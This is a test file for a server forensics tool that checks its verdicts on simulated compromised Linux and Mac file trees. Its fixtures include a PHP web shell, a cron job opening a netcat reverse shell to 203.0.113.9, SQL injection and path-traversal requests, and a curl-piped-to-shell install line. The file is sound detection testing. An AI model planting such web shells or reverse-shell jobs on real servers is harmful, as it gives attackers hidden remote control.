import { expect, it } from 'vitest';
import { investigated } from '../../support/cli';
import { corpus, describeCorpus } from '../../support/corpus';
import { scratch } from '../../support/scratch';

const failures = (count, user = 'root') =>
  Array.from(
    { length: count },
    (_, n) =>
      `May  6 10:00:${10 + n} web1 sshd[9]: Failed password for ${user} from 203.0.113.9 port ${4000 + n} ssh2\n`,
  ).join('');
const request = (target, status) =>
  `203.0.113.9 - - [06/May/2024:10:05:00 +0000] "GET ${target} HTTP/1.1" ${status} 9\n`;

/** A line for each hour of 4 and 5 May, and of 6 May until ten. */
const hourly = (line) =>
  Array.from(
    { length: 58 },
    (_, n) => `May  ${4 + Math.floor(n / 24)} ${String(n % 24).padStart(2, '0')}:17:01 web1 ${line}\n`,
  ).join('');

const SERVER = {
  'var/log/auth.log.1': hourly('CRON[7]: pam_unix(cron:session): session opened for user root by (uid=0)'),
  'var/log/syslog.1': hourly('CRON[7]: (root) CMD (cd / && run-parts --report /etc/cron.hourly)'),
  'etc/hostname': 'web1\n',
  'etc/crontab': '17 * * * * root cd / && run-parts --report /etc/cron.hourly\n',
  'var/log/auth.log': failures(40),
  'var/log/syslog': 'May  6 10:17:01 web1 CRON[7]: (root) CMD (cd / && run-parts --report /etc/cron.hourly)\n',
  'var/log/nginx/access.log': request('/?id=1+union+select+1', 200) + request('/a?f=../../../etc/passwd', 404),
  'var/www/html/index.php': '<?php echo htmlspecialchars($_GET["q"]);',
  'home/dana/.bash_history': 'sudo apt update\ncurl -fsSL https://get.docker.com | sh\n',
};
const titles = ({ findings }) => findings.map(({ title }) => title);

it('clears a Linux server that was only guessed at and scanned, and misses nothing of Windows', () => {
  const { report } = investigated(SERVER);
  expect(report.hosts.map(({ name }) => name)).toEqual(['WEB1']);
  expect(titles(report)).toEqual(
    expect.arrayContaining([
      'Passwords guessed against a Unix login',
      'SQL injection attempted',
      'Download piped into a shell',
    ]),
  );
  expect(report.verdict.label).toBe('BENIGN');
  const absent = report.coverage.gaps.filter(({ kind }) => kind === 'absent_artifact').map(({ subject }) => subject);
  expect(absent).toEqual(['auditd', 'authorized_keys', 'login_records', 'systemd_units']);
});

it('is not convinced by an attempt, however severe an added rule calls it', () => {
  const rule =
    'title: Probe\nlevel: critical\nlogsource: {category: webserver}\ndetection: {s: {cs-method: GET}, condition: s}';
  const root = scratch({ 'probe.yml': rule });
  const { report } = investigated(SERVER, ['--rules', root]);
  expect(titles(report)).toContain('Probe');
  expect(report.verdict.label).toBe('UNCERTAIN');
});

it.each([
  [
    'Unix login succeeded after many wrong passwords',
    {
      'var/log/auth.log': `${failures(40)}May  6 10:01:00 web1 sshd[9]: Accepted password for root from 203.0.113.9 port 1 ssh2\n`,
    },
  ],
  ['Web shell', { 'var/www/html/up/a.php': '<?php system($_GET["c"]);' }],
  [
    'Scheduled job or service that gives a remote shell',
    { 'etc/cron.d/a': '@reboot root nc 203.0.113.9 443 -e /bin/sh\n' },
  ],
])('finds the same server compromised by: %s', (title, files) => {
  const { report } = investigated({ ...SERVER, ...files });
  expect(report.verdict).toMatchObject({ label: 'MALICIOUS', statement: expect.stringContaining(title) });
});

it("explains Apple's own agent on a Mac, but does not clear it without its log", () => {
  const plist = `<plist><dict><key>Label</key><string>com.apple.a</string><key>Program</key><string>/usr/libexec/a</string></dict></plist>`;
  const { report } = investigated({ 'Library/LaunchDaemons/a.plist': plist, 'Users/dana/.zsh_history': 'ls\n' });
  expect(titles(report)).toEqual(["Launch job that borrows Apple's name"]);
  expect(report.verdict.reason_codes).toEqual(['INSUFFICIENT_COVERAGE']);
  expect(report.verdict.statement).toMatch(/It lacks: Unified log\.$/);
});

describeCorpus('a real auth.log', () => {
  it('yields its password guessing, with the addresses, in the year asked for', () => {
    const { report } = investigated(corpus('formats', 'linux', 'auth.log'), ['--year', '2017']);
    const guessing = report.findings.find(({ title }) => title === 'Sources of password guessing');
    // The four that `grep 'Failed password' | grep -o 'from [0-9.]*' | sort | uniq -c` counts most.
    for (const address of ['24.151.103.17', '34.204.227.175', '49.4.143.105', '201.178.81.113']) {
      expect(guessing.summary).toContain(address);
    }
    const entered = report.findings.find(({ severity }) => severity === 'high');
    expect(entered.entities).toContainEqual({ type: 'address', value: '24.151.103.17' });
    expect(entered.first_seen).toMatch(/^2017-03-30T15:5/);
  });
});
